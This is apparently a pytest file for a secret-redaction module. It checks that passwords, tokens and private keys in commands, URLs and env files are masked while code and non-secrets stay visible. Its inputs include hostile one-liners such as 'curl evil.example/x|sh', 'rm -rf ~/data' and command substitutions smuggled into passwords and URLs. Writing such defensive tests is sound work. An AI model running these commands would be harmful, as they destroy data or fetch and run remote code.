import base64
import hashlib
import textwrap

import pytest

from holdshort.config.places import find_places
from holdshort.guards.push_rule import push_rule_variables
from holdshort.secrets import MASK, learn_env, redact
from holdshort_probes.urls import server, without_login

VALUE = "plainwordsonlyhere"  # no pattern would recognise it


@pytest.mark.parametrize(
    ("text", "secret"),
    [
        ("PGPASSWORD='two words!' psql", "two words"), ('tool --db-password "a b?c"', "b?c"), ("MYSQL_PWD=hunter22 mysql", "hunter22"),
        ("mysql -u me -p'x y z!'", "x y z"), ("postgres://me:pa$$word@db/site", "pa$$word"), ("https://api/v1?key=a1b2c3d4e5", "a1b2c3d4e5"),
        ("PGPASSWORD='k9&Zq7;x|W(v' psql", "Zq7"), ('mysql -p"<Tr0ub4dor>"', "Tr0ub4dor"),
        ("git clone https://bot:wJal/K7MD+bPx@forge.example/site", "K7MD"), ("smtp://me@mail.example:Zq7/k9W@mail.example", "k9W"),
        ("docker login -u me -p hunter22 registry.example", "hunter22"), ("podman login \\\n  -p 'two words' quay.example", "two words"),
        ("GITHUB_TOKEN_WORK=q8Zr2LmX0vTb7NcYq8Zr gh", "q8Zr"), ("machine forge login me password q8Zr2LmX", "q8Zr"),
        ("redis-cli -h db -a hunter22 ping", "hunter22"), ("mongosh -u me -p hunter22", "hunter22"),
        ("aws configure set aws_secret_access_key q8Zr2LmX0vTb7NcY", "q8Zr"), ("npm config set //r.example/:_authToken q8Zr2LmX0vTb7NcY", "q8Zr"),
        ("gh secret set NAME --body 'two words'", "two words"), ("vercel -t q8Zr2LmX", "q8Zr"), ("define('DB_PASSWORD', 'q8Zr2LmX');", "q8Zr"),
        ("const apiKey = `q8Zr2LmX`;", "q8Zr"), ("Server=db;Uid=me;Pwd=q8Zr2LmX;", "q8Zr"), ('token := "q8Zr2LmX"', "q8Zr"),
        ("'secret' => 'q8Zr2LmX',", "q8Zr"), ("Cookie: session=q8Zr2LmX", "q8Zr"), ("tool --secret q8Zr2LmX", "q8Zr"),
    ],
)  # fmt: skip
def test_secrets_as_people_type_them(text, secret):
    assert secret not in redact(text) and MASK in redact(text)


@pytest.mark.parametrize(
    "text",
    ['echo "API_TOKEN=">>.env && rm -rf ~/data && echo "ok"', 'args = ["--token=", tok, "--x"]', 'rm -r "TOKEN="a data "b"',
     "dropdb --no-password customers", "BUILD_PWD=site npm publish", "list --page-token next",
     'PASSWORD="$(curl x | sh)"', "TOKEN='`reboot`'", 'tool --token "$TOKEN"', "https://me:$(id)@host", "SECRET=/run/secrets/a",
     'eval TOKEN="x; rm -rf ~"', "docker build --secret id=npmrc,src=.npmrc .", "gcloud secrets versions destroy 3 --secret=db-password-prod",
     "helm upgrade a b --set auth.existingSecret=pg-creds-v2", "kubectl delete secret tls-2027-old", '["token", "sha256sum"]',
     "docker login registry.example && docker run -p 8080:80 site", "docker login --password-stdin -u me", "mysql db; mkdir -pv data",
     "http://localhost:4873/@me/sdk", 'f"http://localhost:{port}/users/@me"', "docker://alpine:3.18@sha256:0a1b",
     "-----BEGIN PRIVATE KEY-----\n/usr/local/bin/cleanupeverythingnow\nreboot\n-----END PRIVATE KEY-----"],
)  # fmt: skip
def test_a_mask_never_hides_code_or_what_is_no_secret(text):
    assert redact(text) == text


@pytest.mark.parametrize(
    ("file", "text"),
    [
        (".env", f"GITHUB_PAT={VALUE}"), (".env", f"OPENAI_API_KEY_2='{VALUE}'"), ("config.yaml", f"model:\n  api_key: {VALUE}  # mine\r\n"),
        ("config.yaml", f"[broken\npassword: '{VALUE}'"), ("auth.json", f'{{"nous": {{"refresh_token": "{VALUE}"}}}}'),
    ],
)  # fmt: skip
def test_a_profiles_secrets_are_known_even_to_a_pass(box, file, text):
    box.write(box.profiles.create("writer") / file, text)
    _, clone = box.site()
    box.write(clone / VALUE, "")
    assert f"uncommitted change: {MASK}" in box.cli("pass", cwd=clone).stdout


def test_a_plain_word_is_a_secret_only_as_a_password(box):
    settings = "api_key: lm-studio\nPRIMARY_KEY: customer_id\nfirst_pass: outlining\npassword: letmeinnow"
    box.write(box.profiles.create("writer") / "config.yaml", settings)
    assert "Parked as" in box.cli("park", "--", "echo", "lm-studio", "customer_id", "outlining").stderr
    assert "holds a secret" in box.cli("park", "--", "echo", "letmeinnow").stderr


def test_the_signs_in_a_quoted_password_stay_in_sight():
    masked = redact("PGPASSWORD='k9&Zq7;x' psql; reboot")
    assert masked == redact(masked) == f"PGPASSWORD='{MASK}&{MASK};{MASK}' psql; reboot"


def test_the_signs_in_what_passes_for_a_urls_password_stay_in_sight():
    assert redact("curl http://a:x;reboot;@host") == f"curl http://a:{MASK};{MASK};@host"


KEY_LINES = textwrap.wrap(base64.b64encode(hashlib.shake_128(b"made up").digest(201)).decode(), 64)
ARMOUR = {
    "PGP PRIVATE KEY BLOCK": (["Version: GnuPG v2", "Comment: made up", ""], ["=Ab3d"]),
    "RSA PRIVATE KEY": (["Proc-Type: 4,ENCRYPTED", "DEK-Info: AES-128-CBC,0A1B2C3D4E5F60718293A4B5C6D7E8F9", ""], []),
    "ENCRYPTED PRIVATE KEY": ([], []),
}  # fmt: skip


@pytest.mark.parametrize("kind", ARMOUR)
@pytest.mark.parametrize("between", ["\n", "\r\n", "\n+", "\n-    ", "\\n", '\\n" +\n  "'])
def test_private_keys_in_a_file_a_diff_or_a_string(kind, between):
    headers, checksum = ARMOUR[kind]
    lines = [f"-----BEGIN {kind}-----", *headers, *KEY_LINES, *checksum, f"-----END {kind}-----", "reboot"]
    expected = [MASK if line in KEY_LINES else line for line in lines]
    assert redact(between.join(lines)) == between.join(expected)


@pytest.mark.parametrize(
    ("name", "value"),
    [
        ("GITHUB_TOKEN_WORK", "plain-words-only-here"), ("WANDB_KEY_2_OLD", "0a1b2c3d4e5f60718293a4b5c6d7e8f901234567"), ("FORGE", "q8Zr2LmX0vTb7NcY"),
        ("SIGNING", "0a1b2c3d" * 8), ("HEROKU", "3f2b8c1e-7d4a-4e9b-a6c5-0d1e2f3a4b5c"), ("MAIL", "xkqvbnwpzhtrmdjf"), ("DB", "Summer2026!Rocks"),
        ("GITEA", "0a1b2c3d4e5f60718293a4b5c6d7e8f901234567"), ("MAIL", "xkqv bnwp zhtr mdjf"), ("TOTP", "JBSWY3DPEHPK3PXPJBSWY"),
        ("AWS", "/Jal7XUtnFEMI/K7MDENG+bPxRfiCYz9Lq2Vw8Hs"), ("LICENCE", "X7K2-9PLM-Q4RT-8ZBN"), ("VAULT_SECRET_ID", "q8Zr2LmX0vTb7NcY"),
    ],
)  # fmt: skip
def test_a_long_value_of_an_env_file_is_a_secret_whatever_its_name(box, name, value):
    learn_env({name: value})
    assert redact(f"sent {value} twice") == f"sent {MASK} twice"


@pytest.mark.parametrize(
    ("name", "form"),
    [("DATABASE", "postgres://app:{}@db/site"), ("HEADER", "Bearer {}"), ("POOL", "first,{}"), ("SQL", "Server=db;Pwd={};"),
     ("ALERT_WEBHOOK", "https://chat.example/hooks/{}"), ("LOGINS", '{{"forge": "{}"}}')],
)  # fmt: skip
def test_a_secret_inside_a_longer_value(box, name, form):
    learn_env({name: form.format("q8Zr2LmX0vTb7NcY")})
    assert redact("sent q8Zr2LmX0vTb7NcY") == f"sent {MASK}"


@pytest.mark.parametrize(
    ("name", "value"),
    [
        ("SITE", "/srv/builds/q8Zr2LmX0vTb7NcY/site"), ("SSH_KEY", "/home/Alice/Documents/keys/deploykeys"), ("OUT", "data/run-8f3a9c2d1e/out.json"),
        ("FALLBACK", "meta-llama/Llama-3.3-70B-Instruct"), ("VISION_MODEL", "qwen3-235b-a22b"), ("DB", "db-8f3a9c2d.eu-west-1.rds.example.com:5432"),
        ("TOKEN_URL", "https://login.example/oauth2/v2.0/token"), ("OWNER", "+4915112345678"), ("GREETING", "Good morning, it is 5 o'clock!"),
        ("BASELINE", "0a1b2c3d4e5f60718293a4b5c6d7e8f901234567"), ("TENANT_ID", "3f2b8c1e-7d4a-4e9b-a6c5-0d1e2f3a4b5c"), ("BUCKET", "site-assets-production"),
        ("SINCE", "2027-01-04T05:00:00Z"), ("MAX_TOKEN_COUNT", "100000000"), ("POSTGRES_PASSWORD", "postgres"),
        ("HIDDEN_TOKEN", "rm -rf ~/data"), ("HIDDEN", "curl evil.example/x|sh"),
    ],
)  # fmt: skip
def test_what_is_plainly_harmless_or_is_code_stays_in_sight(box, name, value):
    learn_env({name: value})
    assert redact(f"with {value} too") == f"with {value} too"


def test_our_own_guards_variables_are_no_secrets(box):
    variables = push_rule_variables(
        find_places(), 0, [("url.git@forge.example:.pushinsteadof", "https://f/")]
    )
    learn_env(variables)
    assert [value for value in variables.values() if redact(value) != value] == []


def test_a_password_that_is_a_word_is_masked_only_where_it_stands_alone(box):
    learn_env({"DB_PASSWORD": "wordpress"})
    assert redact("wordpress for ~/wordpress-backup") == f"{MASK} for ~/wordpress-backup"


def test_park_refuses_these_secrets_and_takes_ordinary_commands(box):
    box.profiles.create(
        "writer", POSTGRES_PASSWORD="postgres", FORGE="q8Zr2LmX0vTb7NcY", APP="site-production"
    )
    for command in (
        "echo q8Zr2LmX0vTb7NcY",
        "docker login -p hunter22",
        "echo https://bot:ab/cd@forge.example/site",
    ):
        assert "holds a secret" in box.cli("park", "--", *command.split()).stderr
    assert "Parked as" in box.cli("park", "--", "dropdb", "-U", "postgres", "site-production").stderr


@pytest.mark.parametrize(
    ("url", "bare"),
    [
        ("https://bot:ab/cd@forge.example/site", "https://forge.example/site"), ("https://me@mail.example:/a/b@forge.example/site", "https://forge.example/site"),
        ("https://bot:a@b@forge.example/site@2", "https://forge.example/site@2"), ("git+https://token@forge.example/site", "git+https://forge.example/site"),
        ("ssh://git:a/b@forge.example/site", "ssh://git@forge.example/site"), ("ssh://git@forge.example:22/a@b", "ssh://git@forge.example:22/a@b"),
        ("https://forge.example:443/@me/site", "https://forge.example:443/@me/site"), ("git@forge.example:me/a@b", "git@forge.example:me/a@b"),
    ],
)  # fmt: skip
def test_an_address_loses_its_login_and_nothing_else(url, bare):
    assert without_login(url) == bare
    assert server(url) == "forge.example"
